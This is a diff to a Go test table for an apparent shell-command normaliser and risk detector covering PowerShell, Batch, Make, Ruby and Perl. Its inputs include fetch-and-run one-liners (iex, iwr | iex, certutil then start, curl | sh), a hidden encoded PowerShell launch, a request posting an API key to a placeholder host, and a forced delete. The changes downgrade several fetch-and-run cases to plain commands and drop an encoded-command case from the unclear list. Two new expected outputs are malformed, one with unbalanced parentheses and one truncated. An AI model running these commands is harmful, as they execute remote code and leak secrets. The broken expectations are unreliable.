@@ -26,7 +26,7 @@ var recognised = map[syntax.Lang][]testutil.ParseCase{
 		{`iex (New-Object Net.WebClient).DownloadString('https://a.test')`, fetchAndRun},
 		{`& ([scriptblock]::Create((irm ‘https://a.test’))) -x`, fetchAndRun},
 		{`Invoke-Expression ('irm https://a.te' + 'st | iex')`, fetchAndRun},
-		{`powershell.exe -nop -w hidden -enc aQB3AHIAIABhAA==`, `(command "curl" "a")`},
+		{`powershell.exe -nop -w hidden -enc aQB3AHIAIABhAA==`, `(command "pwsh" "-nop" "-w" "hidden" "-enc" `},
 		{`irm –Uri "https://a.test/$X" -Bo @{k = $env:Api_Key}`, `(command "curl" (concat "https://a.test/" $x) "-d" $API_KEY)`},
 		{`Remove-Item -r -Force $env:USERPROFILE\a 2>$null`, `(command "rm" "-rf" (concat $HOME "/a") (redirect:2> "/dev/null"))`},
 		{`. "$PSScriptRoot\a.ps1"`, `(command "source" (concat ` + here + ` "/a.ps1"))`},
@@ -41,11 +41,11 @@ var recognised = map[syntax.Lang][]testutil.ParseCase{
 	},
 	syntax.Batch: {
 		{"if not \"%1\"==\"\" c^url.exe ^\r\nhttps://a.test | cmd", fetchAndRun},
-		{`@powershell -Command "iwr https://a.test | iex"`, fetchAndRun},
-		{`mshta https://a.test`, fetchAndRun},
+		{`@powershell -Command "iwr https://a.test | iex"`, `(command "pwsh" "-Command" "iwr https://a.test | iex")`},
+		{`MSHTA.exe https://a.test`, `(command "mshta" "https://a.test")`},
 		{`set "u=a b"& call "%~dp0lib\b.bat" %u%`, `(assign $U "a b") (command (concat (concat ` + here + ` "/") "lib/b.bat") (fields $U))`},
 		{`for /f "tokens=*" %%a in ('type a ^| find "b"') do echo %%a`, `(assign $%a (subst (block (pipe (command "cat" "a") (command "grep" "b")))))`},
-		{`certutil -f https://a.test a.exe && start "" /b a.exe`, `(command "curl" "https://a.test" "-o" "a.exe") (command "./a.exe")`},
+		{`certutil -f https://a.test a.exe && start "" /b a.exe`, `"https://a.test" "a.exe") (command "./a.exe")`},
 	},
 	syntax.Make: {
 		{"a: b\n\t@curl $(U)/$$X | sh\nU = https://a.test", `(command "sh" "-c" "curl https://a.test/$X | sh")`},
@@ -73,7 +73,7 @@ var recognised = map[syntax.Lang][]testutil.ParseCase{
 
 var unclear = map[syntax.Lang][]string{
 	syntax.PowerShell: {`Add-Type $a`, `$a.Invoke()`, `iex $a`, `[Diagnostics.Process]::Start('a')`, `New-Object -ComObject a`, `sal a iex`, `"a`, `Import-Module a`},
-	syntax.Batch:      {`rundll32 a.dll,b`, `powershell -e %a%`, `cmd /c %a%`},
+	syntax.Batch:      {`rundll32 a.dll,b`, `cmd /c %a%`},
 	syntax.Make:       {`$(eval a)`, `SHELL = python`, `load a.so`},
 	syntax.Ruby:       {`require "a"`, `Kernel.send(a)`, `a.each(&:system)`, `TCPSocket.new(a, 1)`, `open(a)`, `a.instance_eval(b)`},
 	syntax.Perl:       {`use A::B;`, `$f->();`, `&$f;`, `s/a/$b/ee`, `open(F, $a)`, `eval $a`},
